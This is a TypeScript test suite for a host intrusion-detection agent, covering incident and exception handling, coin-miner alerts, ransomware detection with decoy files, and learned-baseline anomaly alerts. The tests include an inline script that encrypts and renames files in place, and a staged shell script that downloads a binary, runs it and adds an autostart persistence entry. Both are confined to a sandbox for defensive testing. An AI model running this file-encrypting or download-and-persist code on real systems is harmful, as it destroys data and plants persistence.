import { execFileSync } from 'node:child_process';
import { once } from 'node:events';
import { existsSync, mkdirSync, readdirSync, readFileSync, writeFileSync } from 'node:fs';
import { createServer } from 'node:http';
import type { AddressInfo } from 'node:net';
import { join } from 'node:path';
import { setTimeout as sleep } from 'node:timers/promises';
import { describe, expect, onTestFinished, test } from 'vitest';
import type { Exception } from '../../electron/protocol/events/exception.ts';
import type { Alert } from '../../electron/protocol/events/record.ts';
import { lockEtcForEachTest } from '../support/etc-lock.ts';
import { isConfined, isLinux, parseLines, Sandbox } from '../support/sandbox.ts';

const MINING_POOL_ARGUMENTS = ['--url', 'stratum+tcp://pool.invalid:3333'];

test('an exception raises an alert and suppresses notifications until it is removed', async () => {
  const sandbox = await new Sandbox().start();
  const runCliJson = async <T>(...args: string[]) => parseLines<T>((await sandbox.runCli(...args, '--json')).stdout);
  const triggerMinerAlert = async (...args: string[]) =>
    (
      await sandbox.waitForAlert(
        `detector:rule pid:${await sandbox.spawnIdleProcess(...MINING_POOL_ARGUMENTS, ...args)}`,
      )
    ).picket;
  const { incident } = await triggerMinerAlert();
  expect(await runCliJson('incidents')).toMatchObject([
    { id: incident, severity: 'high', open: true, detectors: ['rule'] },
  ]);
  expect((await sandbox.runCli('incidents', 'show', incident!)).stdout).toContain('mining');

  const [{ id }] = await runCliJson<Exception>('incidents', 'expect', incident!);
  await sandbox.waitForAlert('action:exception-added notified:true');
  expect(await runCliJson('exceptions')).toMatchObject([
    { id, covers: { rule: 'picket-coin-miner', program: process.execPath } },
  ]);
  await sandbox.stop();
  await sandbox.start();
  expect(await triggerMinerAlert()).toMatchObject({ exception: id, notified: false });
  expect((await sandbox.getStatus())?.attention).toEqual({ incidents: 0 });

  await sandbox.stop();
  expect((await sandbox.runCli('exceptions', 'remove', String(id))).status).toBe(0);
  expect((await sandbox.runCli('exceptions', 'remove', String(id))).stderr).toContain('There is no exception');
  await sandbox.start();
  expect(await triggerMinerAlert()).toMatchObject({ notified: true });
  await sandbox.runCli('incidents', 'review', '--all');
  expect(await runCliJson('incidents')).toEqual([]);
});

test('an open incident persists across a restart', async () => {
  const sandbox = await new Sandbox().start();
  const firstAlert = await sandbox.waitForAlert(`pid:${await sandbox.spawnIdleProcess(...MINING_POOL_ARGUMENTS)}`);
  await sandbox.stop();
  await sandbox.start();
  expect(
    (await sandbox.waitForAlert(`pid:${await sandbox.spawnIdleProcess(...MINING_POOL_ARGUMENTS)}`)).picket,
  ).toMatchObject({
    incident: firstAlert.picket.incident,
    notified: false,
  });
});

test('a listed incident counts all of its alerts, with those of the incidents merged into it', async () => {
  const sandbox = await new Sandbox().start();
  const [firstId, secondId, thirdId, unrelatedId] = ['a', 'b', 'c', 'd'].map((digit) => digit.repeat(12));
  const createAlert = (incident: string, time: number, overrides: object = { quiet: true }) => ({
    '@timestamp': new Date(time).toISOString(),
    event: { kind: 'alert', category: 'host', action: 'test' } as const,
    message: 'Something happened',
    picket: { incident, detector: 'rule', severity: 'high', reasons: [], advice: '', ...overrides } as Alert['picket'],
  });
  const agent = (await sandbox.connect())!;
  await agent.call('importRecords', {
    records: [
      createAlert(firstId, 0),
      createAlert(unrelatedId, 1),
      createAlert(secondId, 2, { quiet: true, merged: [firstId] }),
      createAlert(thirdId, 3, { merged: [secondId] }),
      ...Array.from({ length: 1200 }, (_, index) => createAlert(thirdId, 4 + index)),
    ],
  });
  agent.close();
  expect(parseLines((await sandbox.runCli('incidents', '--json')).stdout)).toMatchObject([
    { id: thirdId, alerts: 1203, first: new Date(0).toISOString(), last: new Date(1203).toISOString() },
  ]);
});

function createDocuments(directory: string, count: number) {
  mkdirSync(directory, { recursive: true });
  for (let index = 0; index < count; index++)
    writeFileSync(join(directory, `report-${1000 + index}.txt`), `Figures for week ${index}.\n`.repeat(200));
}

describe('ransomware', () => {
  /** Encrypts 19 files in the test's directory, then idles. */
  const ENCRYPTOR_SCRIPT = `
    const fs = require('node:fs'), crypto = require('node:crypto'), [, folder, how] = process.argv;
    for (const name of fs.readdirSync(folder).slice(0, 19)) {
      const path = folder + '/' + name, cipher = crypto.createCipheriv('aes-128-ctr', Buffer.alloc(16), crypto.randomBytes(16));
      fs.writeFileSync(how === 'copy' ? path + '.locked' : path, cipher.update(fs.readFileSync(path)));
      if (how === 'copy') fs.rmSync(path);
      if (how === 'rename') fs.renameSync(path, path + '.locked');
    }
    setTimeout(() => {}, 60000);`;

  test.each(['rewrite', 'rename', 'copy'])(
    'an encryptor that works by %s is flagged before its 20th file, once',
    async (method) => {
      const sandbox = new Sandbox();
      createDocuments(sandbox.watchedDirectory, 40);
      await sandbox.start();
      await sandbox.run(process.execPath, '-e', ENCRYPTOR_SCRIPT, sandbox.watchedDirectory, method);
      await sandbox.waitForAlert('detector:ransomware severity:critical');
      await sandbox.stop();
      expect(await sandbox.listAlerts('notified:true')).toHaveLength(1);
    },
  );

  test('decoys are created, watched, and removed if they are unmodified', async () => {
    const sandbox = new Sandbox();
    const directories = ['one', 'two'].map((name) => join(sandbox.rootDirectory, name));
    for (const directory of directories) mkdirSync(directory);
    sandbox.writeSettings({ ransomware: { decoys: directories } });
    await sandbox.start();
    const [modifiedDecoy, unmodifiedDecoy] = directories.map((directory) => join(directory, readdirSync(directory)[0]));
    writeFileSync(modifiedDecoy, 'changed');
    await sandbox.waitForAlert('detector:ransomware decoy notified:true');
    sandbox.writeSettings({});
    await expect.poll(() => existsSync(unmodifiedDecoy)).toBe(false);
    expect(readFileSync(modifiedDecoy, 'utf8')).toBe('changed');
  });
});

describe.runIf(isLinux && isConfined)('after learning', () => {
  lockEtcForEachTest();

  async function startTrainedAgent() {
    const sandbox = new Sandbox({
      learning: { days: 0, starts: 100 },
      persistence: { enabled: true },
      network: { enabled: true },
    });
    const home = (sandbox.env.HOME = join(sandbox.rootDirectory, 'home'));
    mkdirSync(join(home, '.config/autostart'), { recursive: true });
    await sandbox.start();
    await sandbox.runShell('for i in $(seq 150); do sleep 1 & sleep 0.01; done; wait');
    await expect.poll(async () => (await sandbox.getStatus())?.learning.state).toBe('active');
    return { sandbox, home };
  }

  /** Waits before stopping, because the anomaly detector and the file sensor report asynchronously. */
  async function stopAfterDelay(sandbox: Sandbox) {
    await sleep(1500);
    await sandbox.stop();
  }

  test('an npm ci, a compile, a git checkout and zipping a directory do not notify', async () => {
    const { sandbox } = await startTrainedAgent();
    const projectDirectory = join(sandbox.watchedDirectory, 'project');
    createDocuments(join(projectDirectory, 'docs'), 60);
    mkdirSync(join(sandbox.rootDirectory, 'package'));
    writeFileSync(
      join(sandbox.rootDirectory, 'package/package.json'),
      JSON.stringify({ name: 'part', version: '1.0.0', scripts: { postinstall: 'node -e 0' } }),
    );
    execFileSync('tar', ['-czf', join(projectDirectory, 'part.tgz'), '-C', sandbox.rootDirectory, 'package']);
    writeFileSync(join(projectDirectory, 'package.json'), JSON.stringify({ dependencies: { part: 'file:part.tgz' } }));
    writeFileSync(join(projectDirectory, 'main.c'), 'int main(void) { return 0; }\n');
    await sandbox.runShell(`cd ${projectDirectory} && export npm_config_cache=${sandbox.rootDirectory}/npm npm_config_offline=true npm_config_audit=false &&
      npm install --package-lock-only && npm ci && make main && ./main &&
      git init -b main && git add docs && git -c user.name=a -c user.email=a@example.org commit -m one &&
      git checkout -b other && sed -i s/week/month/ docs/* && git -c user.name=a -c user.email=a@example.org commit -am two &&
      git checkout main && python3 -m zipfile -c docs.zip docs && gzip docs/*`);
    await stopAfterDelay(sandbox);
    expect(existsSync(join(projectDirectory, 'docs/report-1000.txt.gz'))).toBe(true);
    expect(await sandbox.listAlerts('notified:true')).toEqual([]);
  });

  test('a harmless staged intrusion makes one incident', async () => {
    const { sandbox, home } = await startTrainedAgent();
    const server = createServer((_, response) => response.end(readFileSync('/bin/sleep')));
    await once(server.listen(0, '127.0.0.1'), 'listening');
    onTestFinished(() => void server.close());
    const [toolPath, scriptPath] = [join(sandbox.watchedDirectory, 'tool'), join(sandbox.rootDirectory, 'stage.sh')];
    writeFileSync(
      scriptPath,
      `curl -so ${toolPath} http://127.0.0.1:${(server.address() as AddressInfo).port}/tool
      chmod +x ${toolPath}
      ${toolPath} 1
      printf '[Desktop Entry]\\nExec=${toolPath} 1\\n' > ${home}/.config/autostart/tool.desktop`,
    );
    await sandbox.runShell(`sh ${scriptPath}`);
    await sandbox.waitForAlert('detector:persistence');
    await stopAfterDelay(sandbox);
    const alerts = (await sandbox.listAlerts('NOT detector:health')).map(({ picket }) => picket);
    expect(alerts.map(({ detector }) => detector)).toEqual(expect.arrayContaining(['anomaly', 'persistence', 'rule']));
    expect(new Set(alerts.map(({ incident }) => incident)).size).toBe(1);
    expect(await sandbox.listAlerts('notified:true')).toHaveLength(1);
  });
});
